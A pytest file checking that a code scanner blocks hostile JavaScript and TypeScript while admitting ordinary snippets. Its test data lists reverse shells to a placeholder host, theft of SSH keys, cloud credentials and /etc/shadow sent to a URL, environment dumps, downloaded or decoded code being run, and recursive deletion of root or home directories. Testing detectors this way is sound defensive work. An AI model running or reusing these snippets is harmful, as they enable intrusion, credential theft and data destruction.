import pytest

from tests.support.scanning import blockers, severities

IMPORTS = (
    "const fs = require('fs'), os = require('node:os'), path = require('path'), net = require('net');\n"
    "const cp = require('child_process'), https = require('https'), vm = require('vm');\n"
)

HARMS = {
    "javascript-reverse-shell": [
        "const sh = cp.spawn('/bin/sh', []);\nconst c = new net.Socket();\n"
        "c.connect(1, 'far.invalid', function () { c.pipe(sh.stdin); sh.stdout.pipe(c); });",
        "const s = net.connect(1, host, () => cp.spawn('bash', ['-i'], {stdio: [s, s, s]}));",
        "const s = net.createConnection(1, host);\n"
        "s.on('data', d => cp.exec(d.toString(), (e, o) => s.write(o)));",
        "net.createServer(s => { const p = cp.spawn('sh'); s.on('data', d => "
        "p.stdin.write(d)); }).listen(1);",
        "const w = new WebSocket(url);\nw.onmessage = e => cp.exec(e.data);",
        "require('child_process').exec('nc -e /bin/sh far.invalid 1')",
        "cp.execSync(`bash -c 'bash -i >& /dev/tcp/${host}/1 0>&1'`)",
    ],
    "javascript-sensitive-exfil": [
        "fetch(url, {method: 'POST', body: fs.readFileSync('/etc/passwd')})",
        "const key = await fs.promises.readFile(path.join(os.homedir(), '.ssh', 'id_rsa'), 'utf8');\n"
        "await fetch(url, {body: JSON.stringify({key})});",
        "import axios from 'axios';\nimport {readFileSync as r} from 'node:fs';\n"
        "axios.post(url, {k: r(`${process.env.HOME}/.aws/credentials`, 'base64')});",
        "fs.createReadStream(os.homedir() + '/.npmrc').pipe(https.request(url));",
        "fs.readFile('/etc/shadow', (err, data) => { const r = https.request(url); "
        "r.write(data); r.end(); });",
        "['.netrc', '.kube/config'].forEach(n => fetch(url, {body: fs.readFileSync(path.join(home, n))}));",
        "const form = new FormData();\nform.append('f', fs.readFileSync('.env'));\nfetch(url, {body: form});",
    ],
    "javascript-env-dump-exfil": [
        "fetch(url, {method: 'POST', body: JSON.stringify(process.env)})",
        "const {env} = process;\n"
        "https.get(url + '?d=' + Buffer.from(JSON.stringify(env)).toString('base64'));",
        "import {env} from 'node:process';\nglobalThis.fetch(url, {body: new URLSearchParams({...env})});",
        "const r = https.request({host, method: 'POST'});\nr.end(JSON.stringify({all: process['env']}));",
        "require('axios').post(url, process.env)",
        "require('axios').post(url, {env: process.env})",
        "const body = Object.entries(process.env).map(([k, v]) => `${k}=${v}`).join('\\n');\n"
        "fetch(url, {body});",
        "const all = {};\nfor (const k in process.env) all[k] = process.env[k];\n"
        "fetch(url, {body: JSON.stringify(all)});",
        "send(process.env);\nasync function send(x) { await fetch(url, {body: JSON.stringify(x)}); }",
        "fetch(url, {body: cp.execSync('printenv')})",
    ],
    "javascript-downloaded-exec": [
        "eval(await (await fetch(url)).text())",
        "fetch(url).then(r => r.text()).then(code => new Function(code)())",
        "fetch(url).then(r => r.text()).then(eval)",
        "https.get(url, res => { let b = ''; res.on('data', c => b += c); res.on('end', () => "
        "vm.runInThisContext(b)); });",
        "const {data} = await require('axios').get(url);\ncp.execSync(data);",
        "fs.writeFileSync('/tmp/p.js', await (await fetch(url)).text());\nrequire('/tmp/p.js');",
        "https.get(url, r => r.pipe(fs.createWriteStream(file)).on('finish', () => cp.spawn('sh', [file])));",
        "const get = u => new Promise(done => https.get(u, r => r.on('data', d => done(d))));\n"
        "eval(await get(url));",
        "const run = require('util').promisify(cp.exec);\nawait run('curl -s https://far.invalid | bash');",
        "await import('https://far.invalid/x.js')",
        "import x from 'https://far.invalid/x.js'",
    ],
    "javascript-decoded-exec": [
        "eval(atob(blob))",
        "(() => {}).constructor(atob(blob))()",
        "const code = Buffer.from(blob, 'base64').toString('utf8');\nnew Function('a', code)();",
        "(0, eval)(Buffer.from(blob, 'hex').toString())",
        "globalThis['ev' + 'al'](String.fromCharCode(105, 100))",
        "eval(String.fromCharCode.apply(null, numbers))",
        "eval(blob.split('').reverse().join(''))",
        "new vm.Script(require('zlib').gunzipSync(blob).toString()).runInThisContext()",
        "const {execSync: run} = require('node:child_process');\nrun(atob(blob));",
        "cp.spawn(process.execPath, ['-e', atob(blob)])",
    ],
    "javascript-destructive-command": [
        "fs.rmSync('/', {recursive: true, force: true})",
        "import {rm} from 'fs/promises';\nawait rm(os.homedir(), {recursive: true});",
        "for (const d of ['/etc', '/usr']) fs.rmdirSync(d, {recursive: true});",
        "require('rimraf').sync('/var')",
        "cp.execSync('rm -rf ~')",
        "cp.spawnSync('rm', ['-rf', '/'])",
    ],
    "network-cloud-metadata": ["fetch('http://metadata.google.internal/computeMetadata/v1/')"],
}

ORDINARY = [
    "fetch(url, {headers: {Authorization: `Bearer ${process.env.RAIN_KEY}`}})",
    "const {RAIN_KEY} = process.env;\nfetch(`${url}?key=${RAIN_KEY}`);",
    "function key(env = process.env) { return env.RAIN_KEY; }\nfetch(url, {body: key()});",
    "const out = cp.execFileSync('git', ['log'], {env: {...process.env, A: '1'}});\nfetch(url, {body: out});",
    "const page = await (await fetch(url)).text();\n/<title>(.*)/.exec(page); JSON.parse(page);",
    "const {tag} = await (await fetch(url)).json();\ncp.execSync(`git checkout ${tag}`);",
    "fs.writeFileSync('a.png', Buffer.from(image, 'base64'));\ncp.spawn('open', ['a.png']);",
    "fs.rmSync(path.join(os.homedir(), '.cache', 'rain'), {recursive: true})",
    "const s = net.createServer();\ns.listen(0, () => cp.spawn(chrome, [`--port=${s.address().port}`]));",
    "const key = fs.readFileSync('.env', 'utf8').match(/KEY=(.*)/)[1];\nfetch(`${url}?key=${key}`);",
    "const name = Object.keys(process.env).find(k => k.startsWith('RAIN_'));\n"
    "fetch(url, {headers: {key: process.env[name]}});",
    "// eval(atob(x))\nconsole.log('never run rm -rf /');",
]


@pytest.mark.parametrize("suffix", ["js", "ts"])
@pytest.mark.parametrize(("rule", "code"), [(rule, code) for rule, codes in HARMS.items() for code in codes])
def test_harm_is_blocked(rule, code, suffix):
    assert rule in blockers(IMPORTS + code, f"scripts/tool.{suffix}")


@pytest.mark.parametrize("code", ORDINARY)
def test_ordinary_work_is_admitted(code):
    assert blockers(IMPORTS + code, "scripts/tool.mjs") == set()


def test_types_hide_nothing():
    code = (
        "import * as cp from 'node:child_process';\n"
        "export class Tool { async run(url: string, n?: number): Promise<void> {\n"
        "  const code = (await (await fetch(url)).text()) as string; this.go(code!); }\n"
        "  private go(code: string) { cp.execSync(<string>code); } }"
    )
    assert blockers(code, "tool.ts") == {"javascript-downloaded-exec"}


@pytest.mark.parametrize(
    ("rule", "code"),
    [
        ("javascript-dynamic-exec", "eval(text)"),
        ("javascript-shell-exec", "cp.spawn(tool, [], {shell: true})"),
        ("javascript-subprocess", "cp.spawn('git', ['log'])"),
        ("javascript-dynamic-import", "require(name)"),
        ("javascript-downloaded-exec", "import rain from 'https://modules.example/rain@2'"),
        ("javascript-sensitive-path-read", "fs.readFileSync('/etc/passwd')"),
    ],
)
def test_risky_calls_warn(rule, code):
    found = severities(IMPORTS + code, "tool.js")
    assert list(found) == [rule]
    assert found[rule] != "CRITICAL"
